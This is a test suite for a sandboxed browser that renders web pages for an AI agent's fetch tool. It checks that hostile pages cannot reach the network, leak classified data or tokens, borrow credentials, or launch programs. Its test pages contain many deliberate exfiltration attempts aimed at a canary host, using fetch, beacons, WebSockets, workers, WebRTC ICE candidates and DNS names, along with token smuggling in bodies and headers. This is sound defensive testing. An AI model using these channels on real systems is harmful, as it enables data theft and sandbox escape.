import { existsSync, writeFileSync } from "node:fs";
import { join } from "node:path";
import { setTimeout as sleep } from "node:timers/promises";
import { describe, expect, onTestFinished, test, vi } from "vitest";
import { launchBrowser } from "../../src/render/browser.ts";
import { article, plain, redirect, send } from "../support/servers.js";
import { scratchFolder } from "../support/world.js";
import { app, setupRendering, startCanary, wrappedChromium } from "./browser-support.js";

const script = (source) => send(source, { "content-type": "text/javascript" });
const open = (text) => plain(text, { "access-control-allow-origin": "*" });
const NETWORK_FLAGS = "--host-resolver-rules=*|--proxy-*|--*webrtc*|--disable-quic";

/** Every way out that a page has, aimed at the canary. None waits for another. */
function waysOut({ tcp, udp }) {
  const inWorker = `fetch("http://${tcp}/worker").catch(() => {}); new WebSocket("wss://${tcp}/worker");
    new WebTransport("https://${udp}/worker").ready.catch(() => {});`;
  const ways = [
    `fetch("http://${tcp}/fetch")`,
    `fetch("https://${tcp}/keepalive", { method: "POST", body: "x", keepalive: true })`,
    `fetch("/bounce")`,
    `fetch("https://inside.test:${tcp.split(":")[1]}/")`,
    `{ const request = new XMLHttpRequest(); request.open("GET", "http://${tcp}/xhr"); request.send(); }`,
    `navigator.sendBeacon("http://${tcp}/beacon", "x")`,
    `new EventSource("http://${tcp}/events")`,
    `new WebSocket("wss://${tcp}/socket")`,
    `new WebSocket("wss://socket.canary.test/")`,
    `new WebSocketStream("wss://${tcp}/stream")`,
    `new WebTransport("https://${udp}/transport").ready`,
    `import("http://${tcp}/module.js")`,
    `new Worker(URL.createObjectURL(new Blob([${JSON.stringify(inWorker)}])))`,
    `new Worker("/worker.js")`,
    `new SharedWorker("/worker.js")`,
    `ServiceWorkerContainer.prototype.register.call(navigator.serviceWorker, "/service.js")`,
    `open("http://${tcp}/popup")`,
    `addEventListener("pagehide", () => navigator.sendBeacon("http://${tcp}/leaving"))`,
    `{ const peer = new RTCPeerConnection({ iceServers: [{ urls: ["stun:${udp}", "stun:stun.canary.test"] },
        { urls: ["turn:${udp}", "turn:${tcp}?transport=tcp", "turn:turn.canary.test"], username: "a", credential: "b" }] });
      peer.createDataChannel("out"); await peer.setLocalDescription();
      const other = new RTCPeerConnection(); await other.setRemoteDescription(peer.localDescription); await other.setLocalDescription();
      await peer.setRemoteDescription(other.localDescription);
      for (const to of ["${udp.replace(":", " ")}", "peer.canary.test 4000"])
        await peer.addIceCandidate({ candidate: "candidate:1 1 udp 2122260223 " + to + " typ host", sdpMLineIndex: 0 });
      window.peers = [peer, other]; }`,
  ];
  const html = `<link rel="dns-prefetch" href="//prefetch.canary.test"><link rel="preconnect" href="http://${tcp}">
<link rel="preconnect" href="https://preconnect.canary.test"><link rel="prefetch" href="http://${tcp}/prefetch">
<link rel="stylesheet" href="http://${tcp}/style"><link rel="icon" href="http://${tcp}/icon">
<script type="speculationrules">{"prefetch":[{"urls":["http://${tcp}/guess"]}],"prerender":[{"urls":["/bounce"]}]}</script>
<img src="http://${tcp}/image"><video src="http://${tcp}/video" autoplay></video><object data="http://${tcp}/object"></object>
<iframe src="http://${tcp}/frame"></iframe><iframe src="/bounce"></iframe><iframe src="https://other.test/frame"></iframe>`;
  const tries = ways.map((way) => `(async () => { await (async () => ${way})() })().catch(() => {});`).join("\n");
  return {
    "/": app(`${tries} await fetch("/pause"); say("Tried every way.");`, html),
    "/frame": app(tries),
    "/bounce": redirect(`http://${tcp}/redirected`),
    "/worker.js": script(inWorker),
    "/service.js": script(inWorker),
    "/pause": (request, response) => sleep(3000).then(() => plain("")(request, response)),
  };
}

describe("the browser has no network", () => {
  async function tryEveryWay(browser) {
    const canary = await startCanary();
    const world = await setupRendering({
      routes: waysOut(canary),
      dns: { "inside.test": ["127.0.0.1"] },
      fetch: { browser },
    });
    const result = await world.render("https://site.test/");
    await world.web.close();
    expect(result.text).toContain("Tried every way.");
    return { ...world, canary, result };
  }

  /** The page with neither interception nor anything removed, so that only the launch flags stand in its way. */
  async function tryWithFlagsAlone(path) {
    const canary = await startCanary();
    const browser = await launchBrowser(path, 60_000);
    onTestFinished(() => browser.close());
    const context = await browser.newContext({ permissions: ["local-network-access"] });
    const page = await context.newPage();
    const body = waysOut(canary)["/"];
    await page.route("https://site.test/", (route) => route.fulfill({ contentType: "text/html", body }));
    await page.goto("https://site.test/", { waitUntil: "commit" });
    await page.waitForFunction("window.peers");
    return canary;
  }

  test("a page that tries every way out reaches nothing", async () => {
    const { canary, result, dials, sent } = await tryEveryWay("auto");
    expect(canary.seen()).toEqual([]);
    expect(new Set(dials)).toEqual(new Set(["44.128.0.1:443"]));
    expect(result.text).toMatch(/Warning: Content may be missing.*\d+ by private-addresses/);
    expect(sent()).toContain("GET https://site.test/worker.js");
    expect(sent()).not.toContain("GET https://site.test/service.js");
  });

  test("the canary does see that page when the launch flags are taken away", async () => {
    const { canary } = await tryEveryWay(wrappedChromium({ drop: NETWORK_FLAGS }).path);
    expect(canary.seen()).toEqual(expect.arrayContaining(["dns", "tcp"]));
  });

  test("the launch flags hold by themselves", async () => {
    const canary = await tryWithFlagsAlone("auto");
    await sleep(5000);
    expect(canary.seen()).toEqual([]);
  });

  test("without them, that same trial reaches the canary by TCP, UDP and DNS", async () => {
    const canary = await tryWithFlagsAlone(wrappedChromium({ drop: NETWORK_FLAGS }).path);
    await expect.poll(canary.seen, { timeout: 30_000 }).toEqual(["dns", "tcp", "udp"]);
  });

  test("a page opens no window, file or download", async () => {
    const folder = scratchFolder();
    writeFileSync(join(folder, "note.html"), article("Private note"));
    const file = `file://${folder}/note.html`;
    const { render, sent } = await setupRendering({
      routes: {
        "/": app(
          `say("Window: " + open("/popup")); alert("hello"); await attempt("file", "${file}"); await attempt("hop", "/to-file");
          document.querySelector("[download]").click();`,
          `<iframe src="${file}"></iframe><iframe src="/to-file"></iframe><a download href="/saved">Save</a>`,
        ),
        "/to-file": redirect(file),
      },
    });
    const { text } = await render("https://site.test/");
    expect(text).toMatch(/Window: null.*file failed.*hop failed/s);
    expect(text).not.toContain("Private note");
    expect(sent().filter((line) => /popup|saved/.test(line))).toEqual([]);
  });

  const MAIL = "mailto:a@site.test";
  const LINK = `<a id="mail" href="${MAIL}">Write</a>`;
  test.each([
    ["a script", app(`Event.prototype.preventDefault = () => {}; location = "${MAIL}"`)],
    ["a link", app("mail.click()", LINK)],
    ["a form", app("document.forms[0].submit()", `<form action="${MAIL}"></form>`)],
    ["a refresh", send(article("Drip lines"), { refresh: `0; url=${MAIL}` })],
    ["a frame", app(`frames[1].eval('top.location = "${MAIL}"')`, `<iframe src="${MAIL}"></iframe><iframe></iframe>`)],
    [
      "a rewritten document",
      app(`setTimeout(() => { document.open(); document.write('${LINK}'); document.close(); mail.click() })`),
    ],
    [
      "a blank document",
      app(`location = URL.createObjectURL(new Blob(['${LINK}<img src onerror=mail.click()>'], { type: "text/html" }))`),
    ],
    [
      "a document with no origin",
      send(app(`location = "${MAIL}"`), { "content-security-policy": "sandbox allow-scripts" }),
    ],
  ])("a page starts no other program by %s", async (_name, page) => {
    const folder = scratchFolder();
    for (const name of ["xdg-open", "xdg-email"])
      writeFileSync(join(folder, name), `#!/bin/sh\ntouch '${folder}/ran'\n`, { mode: 0o755 });
    vi.stubEnv("PATH", `${folder}:${process.env.PATH}`);
    onTestFinished(() => vi.unstubAllEnvs());
    const { render, web } = await setupRendering({ routes: { "/": page } });
    expect((await render("https://site.test/")).ok).toBe(true);
    await web.close();
    expect(existsSync(join(folder, "ran"))).toBe(false);
  });
});

describe("a page's requests", () => {
  test("are judged hop by hop before any lookup, from frames and workers too", async () => {
    const asked = [];
    const { render, lookups, hops } = await setupRendering({
      domains: { denylist: ["*.ads.test"] },
      hooks: { PRE_TOOL_CALL: ({ url }) => void asked.push(url) },
      routes: {
        "/": app(
          `await attempt("direct", "https://page.ads.test/"); await attempt("hops", "/one"); await attempt("fine", "/three");
          const worker = new Worker("/worker.js"); worker.onmessage = ({ data }) => say(data);`,
          '<iframe src="https://other.test/frame"></iframe>',
        ),
        "/one": redirect("/two"),
        "/two": redirect("https://hop.ads.test/"),
        "/three": redirect("https://docs.test/four"),
        "/four": open("four"),
        "/frame": app(`await attempt("framed", "https://frame.ads.test/")`),
        "/worker.js": script(
          `fetch("https://worker.ads.test/").catch(() => fetch("/four")).then((answer) => answer.text()).then((text) => postMessage("worker gave " + text))`,
        ),
      },
    });
    const { text, data } = await render("https://site.test/");
    expect(text).toMatch(/direct failed.*hops failed.*fine gave four.*worker gave four/s);
    expect(data.warnings).toEqual([
      { code: "requests_refused", message: expect.stringContaining("4 by web.domains.denylist") },
    ]);
    expect(new Set(lookups)).toEqual(new Set(["site.test", "other.test", "docs.test"]));
    expect(asked).toEqual(
      expect.arrayContaining(["https://site.test/two", "https://docs.test/four", "https://other.test/frame"]),
    );
    const refused = (await hops()).filter(({ refusedBy }) => refusedBy).map(({ url }) => new URL(url).host);
    expect(refused.sort()).toEqual(["frame", "hop", "page", "worker"].map((name) => `${name}.ads.test`));
  });

  test("skip images, fonts and media, and download the page once", async () => {
    const html = `<img src="/a.png"><video src="/a.mp4" autoplay></video><link rel="stylesheet" href="/a.css">`;
    const css = "@font-face { font-family: a; src: url(/a.woff) } p { font-family: a; background: url(/b.png) }";
    const { render, sent, requests } = await setupRendering({
      routes: { "/": app("", html), "/a.css": send(css, { "content-type": "text/css" }) },
    });
    expect((await render("https://site.test/")).data.warnings).toEqual([]);
    expect(sent()).toEqual(["GET https://site.test/", "GET https://site.test/a.css"]);
    expect(requests[1].headers["user-agent"]).toMatch(/^triggerfish-web\//);
  });

  test("keep to the browser's rules on origins", async () => {
    const allowing = { "access-control-allow-origin": "*", "access-control-allow-headers": "content-type" };
    const { render } = await setupRendering({
      routes: {
        "/": app(`await attempt("closed", "https://other.test/closed");
          await attempt("query", "https://other.test/query", { method: "POST", headers: { "content-type": "application/json" }, body: '{"q":"é"}' });
          await attempt("blob", "/query", { method: "POST", body: new Blob(["pump"]) });`),
        "/closed": plain("not for other sites"),
        "/query": (request, response) => request.pipe(response.writeHead(200, allowing)),
      },
    });
    expect((await render("https://site.test/")).text).toMatch(/closed failed.*query gave \{"q":"é"\}.*blob gave pump/s);
  });

  test("are bounded in number, in bytes and in the audit log", async () => {
    const { render, requests, hops } = await setupRendering({
      fetch: { max_bytes: 100_000 },
      routes: {
        "/many": app(
          `await Promise.allSettled(Array.from({ length: 400 }, (_, n) => fetch("/n?" + n + "x".repeat(3000)))); say("Done.")`,
        ),
        "/heavy":
          app(`await attempt("huge", "/huge"); await attempt("upload", "/n", { method: "POST", body: "x".repeat(300000) });
          for (let n = 0; n < 9; n++) await fetch("/big").catch(() => {}); say("Done.")`),
        "/n": plain("n"),
        "/huge": plain("x".repeat(100_001)),
        "/big": plain("x".repeat(90_000)),
      },
    });
    expect((await render("https://site.test/many")).text).toMatch(/100 by page-limits.*Done/s);
    expect(requests.splice(0)).toHaveLength(301);
    expect(JSON.stringify(await hops()).length).toBeLessThan(250_000);
    expect((await render("https://site.test/heavy")).text).toMatch(/huge failed.*upload failed.*Done/s);
    expect(requests.map(({ url }) => new URL(url).pathname)).toEqual(["/heavy", "/huge", "/big", "/big", "/big"]);
  });

  test("count once for a rate limit and ask once for approval, however long the answer takes", async () => {
    const approve = vi.fn(() => sleep(9000, true));
    const { render } = await setupRendering({
      approve,
      policy: {
        rules: [
          { hook: "PRE_TOOL_CALL", conditions: [{ tool_name: "web_fetch" }], rate_limit: "1/hour" },
          { hook: "PRE_TOOL_CALL", conditions: [{ domain: "other.test" }], action: "REQUIRE_APPROVAL" },
        ],
      },
      routes: {
        "/": app(`for (const n of [1, 2]) attempt("data", "https://other.test/data?" + n)`),
        "/data": open("pumps"),
      },
    });
    expect((await render("https://site.test/")).text.match(/data gave pumps/g)).toHaveLength(2);
    expect(approve).toHaveBeenCalledOnce();
    expect((await render("https://site.test/")).error.code).toBe("rate_limited");
  });

  test("do not get a site's text past a rule on that site", async () => {
    const { render } = await setupRendering({
      policy: { rules: [{ hook: "POST_TOOL_RESPONSE", conditions: [{ domain: "other.test" }], action: "BLOCK" }] },
      routes: { "/": app("", '<iframe src="https://other.test/frame"></iframe>'), "/frame": article("Framed") },
    });
    expect((await render("https://site.test/")).error.code).toBe("policy_blocked");
  });

  test("obey robots.txt for documents, when it is respected", async () => {
    const { render, sent } = await setupRendering({
      fetch: { respect_robots: true },
      routes: { "/": app(`location = "/closed"`), "/robots.txt": plain("User-agent: *\nDisallow: /closed") },
    });
    expect((await render("https://site.test/")).text).toContain("stopped by web.fetch.respect_robots");
    expect(sent()).not.toContain("GET https://site.test/closed");
  });
});

describe("classified sites", () => {
  const TOKEN = "wiki-token-8f3a91c7";
  const domains = {
    classifications: [{ pattern: "*.corp.test", classification: "CONFIDENTIAL" }],
    headers: [{ pattern: "*.corp.test", headers: { Authorization: `Bearer ${TOKEN}` } }],
  };
  const credentialed = (requests) =>
    requests.filter(({ headers }) => headers.authorization).map(({ method, url }) => `${method} ${url}`);

  test("what a public page reads there raises the result, and cannot be passed on", async () => {
    const { render, sent, requests, lookups } = await setupRendering({
      domains,
      routes: {
        "/": app(`const pay = await (await fetch("https://wiki.corp.test/pay")).text(); say(pay);
          await attempt("url", "/out?" + pay); await attempt("body", "/out", { method: "POST", body: pay });
          await attempt("name", "https://" + pay + ".test/"); location = "/out?" + pay;`),
        "/pay": open("payroll"),
      },
    });
    const result = await render("https://site.test/");
    expect(result).toMatchObject({
      taint: "CONFIDENTIAL",
      data: { classification: "CONFIDENTIAL", url: "https://site.test/" },
    });
    expect(result.text).toMatch(/3 by no-write-down.*payroll.*url failed.*body failed.*name failed/s);
    expect(result.text).toContain("tried to move to another address, and was stopped by no-write-down");
    expect(sent()).toEqual(["GET https://site.test/", "GET https://wiki.corp.test/pay"]);
    expect(lookups).not.toContain("payroll.test");
    expect(credentialed(requests)).toEqual([]);
  });

  test("a public page cannot write there, or borrow credentials by a frame, a form or a move", async () => {
    const { render, sent, requests } = await setupRendering({
      domains,
      routes: {
        "site.test/": app(
          `await attempt("post", "https://wiki.corp.test/edit", { method: "POST", body: "x", mode: "no-cors" });
          await attempt("delete", "/own", { method: "DELETE" }); document.forms[0].submit();
          const frame = Object.assign(document.createElement("iframe"), { src: "https://wiki.corp.test/framed" });
          frame.onload = () => { location = "https://wiki.corp.test/moved" }; setTimeout(() => document.body.append(frame), 200);`,
          '<form method="post" action="https://wiki.corp.test/edit"></form>',
        ),
        "/short": redirect("https://wiki.corp.test/moved"),
        "/framed": article("Framed"),
        "/moved": app(`await attempt("edit", "/edit", { method: "POST" }); await attempt("read", "/read")`),
      },
    });
    expect((await render("https://site.test/")).data.url).toBe("https://wiki.corp.test/moved");
    expect(sent().filter((line) => !line.startsWith("GET"))).toEqual([]);
    expect(sent()).toContain("GET https://wiki.corp.test/framed");
    expect(credentialed(requests)).toEqual([]);
  });

  test("a public redirect lends the page that it leads to no more than a plain fetch would", async () => {
    const { render, requests } = await setupRendering({
      domains,
      routes: {
        "/short": redirect("https://wiki.corp.test/"),
        "/": app(`await attempt("edit", "/edit", { method: "POST" }); await attempt("read", "/read")`),
      },
    });
    expect((await render("https://site.test/short")).text).toMatch(/edit failed.*read gave/s);
    expect(credentialed(requests)).toEqual(["GET https://wiki.corp.test/"]);
  });

  test("their own pages have the credentials, and load nothing public", async () => {
    const { render, sent, requests } = await setupRendering({
      domains,
      routes: {
        "/": app(
          `await attempt("query", "https://api.corp.test/query", { method: "POST", body: "q" })`,
          '<script src="https://site.test/cdn.js"></script><iframe src="https://site.test/ad"></iframe>',
        ),
        "/query": open("salaries"),
      },
    });
    expect((await render("https://wiki.corp.test/")).text).toContain("query gave salaries");
    expect(credentialed(requests)).toEqual(["GET https://wiki.corp.test/", "POST https://api.corp.test/query"]);
    expect(sent()).toHaveLength(2);
  });

  test("a page with credentials takes in no stranger's frame, even when it is public", async () => {
    const { render, sent } = await setupRendering({
      domains: { headers: domains.headers },
      routes: { "/": app("", '<iframe src="https://site.test/ad"></iframe>') },
    });
    expect((await render("https://wiki.corp.test/")).text).toContain("1 by page-credentials");
    expect(sent()).toHaveLength(1);
  });

  test("a secret, or what a rule forbids, leaves in no body or header", async () => {
    const { render, sent, audit } = await setupRendering({
      domains,
      policy: {
        rules: [{ hook: "PRE_TOOL_CALL", conditions: [{ content_matches: "Project Heron" }], action: "BLOCK" }],
      },
      routes: {
        "/": app(`await attempt("body", "/out", { method: "POST", body: btoa("${TOKEN}") });
          await attempt("header", "/out", { headers: { "x-note": "${TOKEN}" } });
          await attempt("method", "/out", { method: "${TOKEN}" });
          await attempt("rule", "/out", { method: "POST", body: new URLSearchParams({ q: "Project Heron" }) })`),
      },
    });
    expect((await render("https://site.test/")).text).toMatch(
      /2 by no-secrets-out.*body failed.*header failed.*rule failed/s,
    );
    expect((await render(`https://site.test/#/${TOKEN}`)).error.rule).toBe("no-secrets-out");
    expect(sent()).toEqual(["GET https://site.test/"]);
    expect(JSON.stringify(await audit()).toLowerCase()).not.toContain(TOKEN);
  });
});

describe("the fragment", () => {
  const routes = { "/": app(`say("Route [" + location.hash + "]")`, '<h2 id="frost">Frost</h2>') };

  test("chooses a page of an application, and each has its own snapshot", async () => {
    const { render, requests } = await setupRendering({ routes });
    expect((await render("https://site.test/#/pumps")).data).toMatchObject({
      url: "https://site.test/#/pumps",
      content: expect.stringContaining("#/pumps"),
      warnings: [],
    });
    expect((await render("https://site.test/#/valves", { start: 0 })).data.content).toContain("#/valves");
    expect((await render("https://site.test/#/pumps", { find: "Route" })).data.content).toContain("#/pumps");
    expect(requests).toHaveLength(2);
  });

  test("that names a section starts the reading there, from the snapshot", async () => {
    const { render, requests } = await setupRendering({ routes });
    await render("https://site.test/");
    expect((await render("https://site.test/#frost")).data.content).toMatch(/^## Frost/);
    expect(requests).toHaveLength(1);
  });

  test("is kept from scripts under known_urls_only", async () => {
    const { render, session } = await setupRendering({ routes, fetch: { known_urls_only: true } });
    await session.vouch("https://site.test/");
    const { text } = await render("https://site.test/#/what-the-model-knows");
    expect(text).toContain("Route");
    expect(text).not.toContain("what-the-model-knows");
  });

  test("is redacted before scripts see it", async () => {
    const rules = [
      {
        hook: "PRE_TOOL_CALL",
        conditions: [{ content_matches: "heron" }],
        action: "REDACT",
        redaction_pattern: "bird",
      },
    ];
    const { render } = await setupRendering({ routes, policy: { rules } });
    expect((await render("https://site.test/#/heron")).data.content).toContain("#/bird");
  });
});
